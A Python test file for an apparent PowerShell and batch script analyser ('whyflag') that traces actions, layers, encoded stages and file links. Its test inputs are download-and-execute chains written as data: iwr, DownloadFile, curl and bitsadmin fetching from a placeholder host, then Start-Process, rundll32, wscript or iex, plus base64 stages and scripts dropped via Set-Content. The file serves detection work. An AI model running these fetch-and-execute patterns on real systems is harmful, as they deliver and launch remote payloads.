"""Actions have their values, their order, and the actions whose results or files they use."""

import base64
import gzip
import pickle
import time

import pytest

from tests.support import encoded_command
from whyflag.text.languages import read_document

PADDING = "".join(f"Get-Item C:\\Data\\d{number} | Measure-Object Length\n" for number in range(200))
URL = "https://files.example/Setup"


def read(text):
    return read_document(text, "powershell")


def chain(document, action):
    """The names of all that an action uses, at any remove."""
    return {
        name
        for each in action.uses
        for name in [document.actions[each].name, *chain(document, document.actions[each])]
    }


def test_actions_are_in_the_order_of_running_through_functions_and_layers():
    text = (
        f"function Late {{ hostname }}\nGet-Date\n{encoded_command('whoami')}\ncmd /c 'ipconfig & ver'\nLate"
    )
    names = [each.name for each in read(text).actions if each.kind == "command"]
    assert list(dict.fromkeys(names)) == [
        "get-date",
        "powershell",
        "whoami",
        "cmd",
        "ipconfig",
        "ver",
        "late",
        "hostname",
    ]


def test_an_action_has_its_true_values_its_place_and_its_inputs():
    text = f"$u = '{URL}'\n$page = Invoke-RestMethod $u\n{PADDING}iex $page.Content"
    document = read(text)
    run = next(each for each in document.actions if each.kind == "run")
    (fetch,) = (document.actions[each] for each in run.uses)
    assert (text[fetch.start : fetch.end], dict(fetch.parameters)) == ("Invoke-RestMethod $u", {"uri": URL})
    assert pickle.loads(pickle.dumps(document)) == document


@pytest.mark.parametrize(
    ("save", "start", "makers"),
    [
        (f"iwr {URL} -OutFile C:\\T\\a.exe", "Start-Process C:\\T\\A.exe", {"invoke-webrequest"}),
        (f"$f = New-TemporaryFile; $c.DownloadFile('{URL}', $f)", "$g = $f; & $g", {".downloadfile"}),
        (f"curl.exe -o a.dat {URL}; Copy-Item a.dat b.dll", "rundll32 b.dll,Start", {"curl", "copy-item"}),
        (
            f"iwr {URL} -OutFile a.zip; Expand-Archive a.zip $to",
            '& "$to\\bin\\b.exe"',
            {"invoke-webrequest", "expand-archive"},
        ),
        (f"[IO.File]::WriteAllBytes('a.exe', $c.DownloadData('{URL}'))", "cmd /c a", {".downloaddata"}),
        ("Expand-Archive a.zip $env:APPDATA\\n", "Start-Process $env:APPDATA\\n\\b.exe", {"expand-archive"}),
        ("Expand-Archive a.zip $to", 'Start-Process "$to\\b.exe"', {"expand-archive"}),
        (f"bitsadmin /transfer j {URL} C:\\a.js", "cmd /c start wscript C:\\a.js", {"bitsadmin"}),
    ],
)
def test_a_file_is_linked_to_its_start_however_far_apart(save, start, makers):
    document = read(f"Get-Date\n{save}\n{PADDING}{start}")
    assert makers <= chain(document, next(each for each in document.actions if each.kind == "start"))
    other = read(f"Get-Date\n{save}\nStart-Process C:\\Other\\c.exe; & $other")
    assert "start" not in [each.kind for each in other.actions]


@pytest.mark.parametrize(
    "text",
    [
        "Set-Content a.ps1 'whoami /all'",
        "$line = 'whoami /all'; sc $env:TEMP\\a.ps1 $line",
        "'whoami /all' | sc -Path stop.ps1",
        "'whoami /all' > $env:TEMP\\a.bat; & $env:TEMP\\a.bat",
        "$w = [IO.StreamWriter]::new('a.cmd'); $w.Write('who'); $w.WriteLine('ami /all'); $w.Close()",
        "@echo off\n<nul set /p =who> a.bat\necho ami /all>> a.bat\ncall a.bat",
    ],
)
def test_a_script_that_is_written_to_a_file_is_a_layer(text):
    document = read(text)
    (number,) = (number for number, each in enumerate(document.layers) if each.kind == "file")
    assert document.layers[number].text.strip() == "whoami /all"
    assert ("whoami", number) in [(each.name, each.layer) for each in document.actions]
    assert document.unread == []


@pytest.mark.parametrize(
    ("command", "name"),
    [
        ("sc stop Example", "sc"),
        (r"sc \\host.example query", "sc"),
        ("sc $server stop Example", "sc"),
        ("sc $verb Example binPath= a.exe", "sc"),
        ("sc.exe $verb Example", "sc"),
        ("sc a.txt stop", "set-content"),
        (r"sc \\host.example\share\a.txt $text", "set-content"),
        ("sc $path $text", "set-content"),
    ],
)
def test_the_arguments_of_sc_tell_the_cmdlet_from_the_program(command, name):
    assert [each.name for each in read(f"Get-Date; {command}").actions][:2] == ["get-date", name]


@pytest.mark.parametrize("start", ["", "; wscript a.vbs"])
def test_a_written_script_in_another_language_gets_a_warning(start):
    document = read(f"Set-Content a.vbs 'MsgBox 1'{start}")
    assert [each.text.strip() for each in document.layers] == ["MsgBox 1"]
    assert [(each.code, "VBScript" in each.message) for each in document.unread] == [
        ("unknown_language", True)
    ]
    assert read("Set-Content a.txt 'MsgBox 1'").unread == []


def test_a_large_blob_leaves_room_for_a_short_stage():
    blob = base64.b64encode(gzip.compress(b"# note\n" * 500_000)).decode()
    stage = base64.b64encode(f"Invoke-WebRequest {URL}".encode()).decode()
    document = read(f"$a = '{blob}'\n$b = '{stage}'")
    assert URL in [each.value for each in document.indicators]
    assert [each.code for each in document.unread] == ["size_limit"]


def test_text_that_runs_itself_is_read_once():
    document = read("$c = 'iex $c; iex $c; iex $c'; iex $c")
    assert len(document.actions) < 10
    assert {each.code for each in [*document.unread, *document.warnings]} == {"unresolved_code"}


def test_at_the_deadline_what_was_found_is_kept(monkeypatch):
    ticks = iter(range(10**6))
    monkeypatch.setattr(time, "monotonic", lambda: next(ticks))
    document = read_document(f"whoami; Get-Date\n{PADDING}hostname", "powershell", deadline=320)
    names = [each.name for each in document.actions]
    assert ("whoami" in names, "hostname" in names) == (True, False)
    assert [each.code for each in document.unread] == ["deadline"]


def test_a_computed_string_that_is_cut_off_is_reported():
    text = '$a = 1; $b = 2; "$a$b$a'
    assert ([each.code for each in read(text).unread], read(text + '"').unread) == (["cut_encoding"], [])
